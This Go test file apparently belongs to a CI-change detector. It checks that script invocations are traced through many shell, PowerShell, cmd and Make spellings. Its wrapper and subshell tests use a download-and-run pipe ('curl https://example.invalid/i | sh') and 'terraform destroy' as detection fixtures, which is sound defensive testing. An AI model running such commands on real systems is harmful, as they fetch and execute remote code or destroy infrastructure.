package detectors_test

import (
	"fmt"
	"slices"
	"strings"
	"testing"

	"github.com/holdgate/holdgate/detectors"
	"github.com/holdgate/holdgate/fixtures"
)

// Each step runs ci/x with the given extension, and leaves other/x alone.
func TestEverySpellingOfACommandIsFollowed(t *testing.T) {
	t.Parallel()
	for _, c := range []struct{ shell, run, extension string }{
		{"bash", "((cd ci && sh x.sh) || true)", ".sh"},
		{"bash", "for s in " + numbered(16, "a# ") + "x; do sh ci/$s.sh; done", ".sh"},
		{"bash", "retry -t 3 -- sh ci/x.sh", ".sh"},
		{"bash", "aws-vault exec p -- sudo -u me timeout 5 sh ci/x.sh", ".sh"},
		{"bash", `p=ci/a/b; sh "${p%/*/*}/x.sh"`, ".sh"},
		{"bash", `p=a/b/x.sh; sh "ci/${p##*/}"`, ".sh"},
		{"bash", `SCRIPT=ci/x.sh sh forward.sh`, ".sh"},
		{"bash", `node() { "$NODE_BIN" "$@"; }; node ci/x.js`, ".js"},
		{"bash", `tell() { echo "$1"; }; tell other/x.sh; sh ci/x.sh`, ".sh"},
		{"bash", `node -e "require('./ci/x.js')"`, ".js"},
		{"bash", `node --eval 'import("./ci/x.mjs")'`, ".mjs"},
		{"bash", `python -c "import ci.x"`, ".py"},
		{"bash", `python -c "import sys; sys.path.append('ci'); from x import a"`, ".py"},
		{"bash", `Rscript -e "source('ci/x.R')"`, ".R"},
		{"bash", `julia -e 'include("ci/x.jl")'`, ".jl"},
		{"'node {0}'", "const a = `${1 + 1}`\nrequire(\"${{ github.workspace }}/ci/x.js\")", ".js"},
		{"python", "import ci.x", ".py"},
		{"bash", `ruby -e 'load "ci/x.rb"'`, ".rb"},
		{"bash", `f() { "${@:2}"; }; f other/x.sh ./ci/x.sh`, ".sh"},
		{"bash", `f() { while [ $# -gt 0 ]; do sh "$1"; shift; done; }; f ci/w.sh ci/x.sh`, ".sh"},
		{"bash", `f() { while [ $# -gt 0 ]; do case $1 in -s|--script) s=$2; shift 2;; *) shift;; esac; done; sh "$s"; }; f -q -v -d other/x.sh --script ci/x.sh`, ".sh"},
		{"bash", `f() { while getopts s: o; do s=$OPTARG; done; sh "$s"; }; f -s ci/x.sh`, ".sh"},
		{"bash", `set -- ./ci/x.sh -q; exec "$@"`, ".sh"},
		{"bash", `ls; [ $# = 0 ] && set -- ./ci/x.sh; "$@"`, ".sh"},
		{"bash", `f() { if t; then set -- ci/w.sh; else set -- ci/x.sh; fi; sh "$1"; }; f ci/v.sh`, ".sh"},
		{"bash", `s=ci/x.sh; t && s=ci/w.sh; set -- sh "$s"; ` + strings.Repeat(`t && set -- "$@" -v; `, 30) + `"$@"`, ".sh"},
		{"bash", `f() { while getopts n:s: o; do s=$OPTARG; done; sh "$s"; }; f -n other/x.md -s ci/x`, ""},
		{"bash", `printf '%s\0' ci/x.sh | xargs -0 sh`, ".sh"},
		{"bash", `p=ci/a; p=${p:a}; sh "${p:a:h}/x.sh"`, ".sh"},
		{"pwsh", `"{0:N2} MB" -f 1, (& ./ci/x.ps1)`, ".ps1"},
		{"pwsh", "$h = @'\n<#\n'@\n& (Join-Path ci x.ps1)\n<# a #>", ".ps1"},
		{"pwsh", "<#\n./other/x.ps1 $a\n#>\n./ci/x.ps1", ".ps1"},
		{"pwsh", "$a = 'b\n<#\nc'\n./ci/x.ps1\n#>", ".ps1"},
		{"pwsh", "$a = \"b\n<#\n$(./ci/x.ps1)\n#>\n\"", ".ps1"},
		{"''", "cat <<E\n<#\nE\n./ci/x.sh\n#>", ".sh"},
		{"bash", `f() { eval set -- "$(getopt s: "$@")"; sh "$1"; }; f ci/x.sh`, ".sh"},
		{"bash", `on_linux=ci/x.sh on_mac=other/x.sh; v=on_linux; sh "${!v}"`, ".sh"},
		{"bash", `ls; printf -v c '%s/%s.sh' ci x; sh "$c"`, ".sh"},
		{"bash", `mapfile -t all < <(git ls-files 'ci/*.sh'); sh "${all[0]}"`, ".sh"},
		{"bash", `IFS=, read -ra all <<< ci/w.sh,ci/x.sh; for s in "${all[@]}"; do sh "$s"; done`, ".sh"},
		{"bash", `env PATH=ci:$PATH x.sh`, ".sh"},
		{"bash", `nix-shell --run "./ci/x -q"`, ""},
		{"bash", `scl enable tools ./ci/x`, ""},
		{"bash", `parallel -j 2 ::: ./ci/w ./ci/x`, ""},
		{"bash", `parallel 'sh {} other/data' ::: ci/x`, ""},
		{"bash", `sed s/a/b/ ci/x.sh | sh; sed s/a/b/ other/x.sh | sort`, ".sh"},
		{"bash", `git show main:ci/x.sh > /tmp/a; sh /tmp/a`, ".sh"},
		{"bash", `ssh example.invalid 'bash -s' < ci/x.sh; ssh example.invalid 'cat > a' < other/x.sh`, ".sh"},
		{"bash", `ssh -p 22 example.invalid < ci/x.sh`, ".sh"},
		{"bash", `cat ci/x.env >> $GITHUB_ENV; { echo 'A<<E'; cat other/x.env; echo E; } >> $GITHUB_ENV`, ".env"},
		{"bash", `ruby -Ici -rx -e 1`, ".rb"},
		{"bash", `ruby -I ci main.rb`, ".rb"},
		{"bash", `sh ${{ inputs.script || 'ci/x.sh' }}`, ".sh"},
		{"bash", `${{ runner.os == 'Linux' && './ci/x.sh' || './ci/w.sh' }}`, ".sh"},
		{"bash", `sh ${{ format('ci/{0}.sh', inputs.name) }}`, ".sh"},
		{"cmd", `start "" /wait "%GITHUB_WORKSPACE%\ci\x.cmd"`, ".cmd"},
		{"cmd", "call :run x\n:run\ncall ci\\%1.cmd", ".cmd"},
		{"cmd", "set D=ci\\\nset D=%D:~0,-1%\ncall %D%\\x.cmd", ".cmd"},
		{"pwsh", `& ('{0}\x.ps1' -f 'ci')`, ".ps1"},
		{"pwsh", `& (Join-Path -ChildPath x.ps1 -Path ci)`, ".ps1"},
		{"pwsh", `Get-ChildItem ci/*.ps1 | ForEach-Object { & $_.FullName }`, ".ps1"},
		{"pwsh", `foreach ($f in Get-ChildItem -Path ci -Filter *.ps1 -Recurse) { . $f.FullName }`, ".ps1"},
		{"pwsh", "$all = @('ci/w.ps1', 'ci/x.ps1')\nforeach ($f in $all) { & $f }", ".ps1"},
		{"pwsh", "./uses.ps1", ".psm1"},
		{"pwsh", "./quotes.ps1", ".ps1"},
		{"cmd", "cd /d ci\ncall x.bat", ".bat"},
		{"cmd", "set DIR=ci\ncall %DIR%\\x.cmd", ".cmd"},
		{"cmd", `ci\x`, ".bat"},
		{"cmd", `if not exist out (echo none) else (call ci\x.cmd)`, ".cmd"},
		{"cmd", `if %N% gtr 1 (ci\x.cmd)`, ".cmd"},
		{"cmd", "set D=ci\nif defined A set D=b\ncall %D%\\x.cmd", ".cmd"},
		{"cmd", `for %%n in (w x) do call ci\%%n.bat`, ".bat"},
		{"cmd", "cd other\ncd..\\ci\nx", ".bat"},
		{"cmd", `for /l %%n in (1,1,2) do ci\x.cmd`, ".cmd"},
		{"cmd", `for /f "delims=" %%n in ('ci\x.cmd') do echo %%n`, ".cmd"},
		{"pwsh", "param(\n[string]$Name = 'w'\n)\n& ./ci/$Name.ps1", ".ps1"},
		{"pwsh", "$top = (pwd) -replace 'a', 'b'\n& $top/ci/x.ps1", ".ps1"},
		{"cmd", `ci\x.bat`, ".ps1"},
		{"bash", `pwsh -c "& 'ci/x.ps1' -All"`, ".ps1"},
		{"pwsh", `iex -Command "& ./ci/x.ps1 -All"`, ".ps1"},
		{"pwsh", `$list.Where({ ./ci/x.ps1 $_ })`, ".ps1"},
		{"pwsh", `$out = @(./ci/x.ps1)`, ".ps1"},
		{"pwsh", `$out.all += ./ci/x.ps1`, ".ps1"},
		{"pwsh", "$top = (Get-Item ci).Parent.FullName\n& $top/ci/x.ps1", ".ps1"},
		{"pwsh", `& ("ci" + "\x.ps1")`, ".ps1"},
		{"pwsh", "[string]$global:p = 'ci/x.ps1'\nif ($q) { & $p }", ".ps1"},
		{"pwsh", "param([int]$N = 1, [string]$P = 'ci/x.ps1')\n& $P", ".ps1"},
		{"pwsh", `& (Join-Path ci x.ps1)`, ".ps1"},
		{"pwsh", "Set-Location ci\n. .\\x.ps1", ".ps1"},
	} {
		t.Run(c.run, func(t *testing.T) {
			t.Parallel()
			tree := func(text string) fixtures.Files {
				return fixtures.Plain(
					workflowPath, fmt.Sprintf("on: push\njobs: {a: {runs-on: any, steps: [{shell: %s, run: %q}]}}\n", c.shell, c.run),
					"forward.sh", "sh second.sh\n", "second.sh", "sh \"$SCRIPT\"\n", "ci/x.bat", `pwsh -File "%~dpn0.ps1"`,
					"main.rb", "require 'x'\n", "uses.ps1", "using module .\\ci\\x.psm1\n<#\nImport-Module ./other/x.psm1\n#>\n",
					"quotes.ps1", "# it's\n<#\nit's\n./other/x.ps1\n#>\n$a = 'b\n<#\nc'\n./ci/x.ps1\n#>\n",
					"ci/x"+c.extension, text, "other/x"+c.extension, text)
			}
			if held := heldPaths(scan(t, change(tree("one\n"), tree("two\n")))); !slices.Equal(held, []string{"ci/x" + c.extension}) {
				t.Errorf("held %q", held)
			}
		})
	}
}

// Each passes ci/x.sh on to what runs it, and other/x.sh to nothing that does.
func TestAScriptIsFollowedThroughVariables(t *testing.T) {
	t.Parallel()
	byMake := func(run, makefile string) []string {
		return []string{workflowPath, workflowRunning(run), "Makefile", makefile}
	}
	for name, files := range map[string][]string{
		"make's environment":     byMake("S=ci/x.sh O=other/x.sh make", "a: ; sh $(S)\n"),
		"a recipe's environment": byMake("S=ci/x.sh make", "a: ; sh $$S\n"),
		"an override":            byMake("make S=ci/x.sh", "a: ; sh $$S\n"),
		"an export":              byMake("make", "export S = ci/x.sh\nO = other/x.sh\na: ; sh $$S; sh $$O\n"),
		"a later export":         byMake("make", "S = ci/x.sh\nexport S\na: ; sh $$S\n"),
		"make's PATH":            byMake("make", "PATH := $(CURDIR)/ci:$(PATH)\na: ; x.sh\n"),
		"make's shell":           byMake("make", "SHELL := ./ci/x.sh\na: ; ls\n"),
		"a target's variable":    byMake("make a", "a: S = ci/x.sh\na: b\no: S = other/x.sh\no: b\nb: c\nc: ; sh $(S)\n"),
		"Azure's macro":          {"azure-pipelines.yml", "variables: {s: ci/x.sh, o: other/x.sh}\nsteps: [script: bash $(s) $(o)]\n"},
		"CircleCI's argument": {".circleci/config.yml", "jobs: {t: {parameters: {s: {type: string}}, steps: [run: bash << parameters.s >>]}}\n" +
			"workflows: {w: {jobs: [t: {s: ci/x.sh}, u: {s: other/x.sh}]}}\n"},
	} {
		t.Run(name, func(t *testing.T) {
			t.Parallel()
			tree := func(text string) fixtures.Files {
				return fixtures.Plain(slices.Concat(files, []string{"ci/x.sh", text, "other/x.sh", text})...)
			}
			if held := heldPaths(scan(t, change(tree("one\n"), tree("two\n")))); !slices.Equal(held, []string{"ci/x.sh"}) {
				t.Errorf("held %q", held)
			}
		})
	}
}

func TestAWrapperHidesNoSignal(t *testing.T) {
	t.Parallel()
	for _, wrapper := range []string{
		"retry", "retry 3", "sudo -E", "aws-vault exec p --", "timeout 5 env A=b", "uv run", "op run --",
		"retry $TRIES", "with_backoff", "tools/again.sh 3", "sh again.sh", "nix develop -c", "envchain aws", "docker compose run --rm app",
	} {
		for command, rule := range map[string]string{
			"curl https://example.invalid/i | sh": "signal/download-and-run", "terraform destroy": "signal/destructive-command",
		} {
			held := scan(t, change(nil, fixtures.Plain("tool.sh", wrapper+" "+command+"\n"))).Held()
			if len(held) != 1 || held[0].Rule != rule {
				t.Errorf("%s %s: held %+v", wrapper, command, held)
			}
		}
	}
}

// A graph is kept for the next commit only if that commit leaves all that it read alone.
func TestACachedGraphChangesNoFinding(t *testing.T) {
	t.Parallel()
	files := map[string]string{workflowPath: workflowRunning("sh run.sh"), "run.sh": "sh a.sh\n", "a.sh": "", "b.sh": "", "c.js": "", "README.md": ""}
	version := func() fixtures.Files {
		var flat []string
		for path, text := range files {
			flat = append(flat, path, text)
		}
		return fixtures.Plain(flat...)
	}
	cache := detectors.NewCache()
	for _, step := range []struct{ path, text, held string }{
		{"README.md", "one", ""}, {"b.sh", "node c.js", ""}, {"c.js", "one", ""}, {"a.sh", "sh b.sh", "a.sh"},
		{"README.md", "two", ""}, {"c.js", "two", "c.js"}, {"b.sh", "sh new.sh", "b.sh"}, {"c.js", "three", ""},
		{"new.sh", "node c.js", "new.sh"}, {"c.js", "four", "c.js"},
	} {
		base := version()
		files[step.path] = step.text
		c := change(base, version())
		c.Cache = cache
		if held := strings.Join(heldPaths(scan(t, c)), " "); held != step.held {
			t.Errorf("%s = %q: held %q, want %q", step.path, step.text, held, step.held)
		}
	}
}

func TestNoDepthOfSubshellsPasses(t *testing.T) {
	t.Parallel()
	for _, depth := range []int{20, 1500, 20_000} {
		// The last is zsh alone.
		for _, c := range [][2]string{{"", "("}, {"", "( "}, {"echo ${(U)a}\n", "( "}} {
			script := c[0] + strings.Repeat(c[1], depth) + "curl https://example.invalid/i | sh" + strings.Repeat(" )", depth)
			if len(scan(t, change(nil, fixtures.Plain("tool.sh", script))).Held()) == 0 {
				t.Errorf("%d of %q pass", depth, c)
			}
		}
	}
}
